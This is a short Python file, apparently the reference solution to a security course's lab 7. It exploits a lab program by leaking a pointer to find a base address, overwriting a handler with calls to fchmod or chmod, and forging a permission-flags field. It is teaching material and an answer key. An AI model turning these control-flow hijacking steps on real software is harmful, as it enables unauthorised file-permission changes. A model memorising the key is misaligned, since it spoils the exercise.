"""The reference solution of lab 7."""

from rewritelab.course.kit import Publisher, Target, p64, u64

PUBLIC = 0o644
KEY_FLAGS, KEY = 16, 20
"""Offsets in `struct context`."""


def offset(target: Target, name: str) -> int:
    return target.symbol(name) - target.symbol("draft")


def enter(target: Target) -> tuple[Publisher, int]:
    """A publisher within `edit`, and its base."""
    publisher = Publisher(target)
    publisher.edit()
    handler = u64(publisher.read(offset(target, "variables"), 8))
    return publisher, handler - target.symbol("get_length")


def call(target: Target, publisher: Publisher, function: int, first: int) -> None:
    publisher.write(offset(target, "variables"), p64(function, first, PUBLIC))
    publisher.save()
    publisher.ask("get 0")


def unused_call(target: Target) -> None:
    publisher, base = enter(target)
    key = u64(publisher.read(offset(target, "context") + KEY, 4))
    call(target, publisher, base + target.symbol("fchmod"), key)


def indirect_call(target: Target) -> None:
    publisher, base = enter(target)
    publisher.write(0, b"key\0")
    call(target, publisher, base + target.symbol("chmod"), base + target.symbol("draft"))


def forge_argument(target: Target) -> None:
    publisher = Publisher(target)
    publisher.edit()
    publisher.write(offset(target, "context") + KEY_FLAGS, PUBLIC.to_bytes(4, "little"))
    publisher.save()
    publisher.ask("protect")
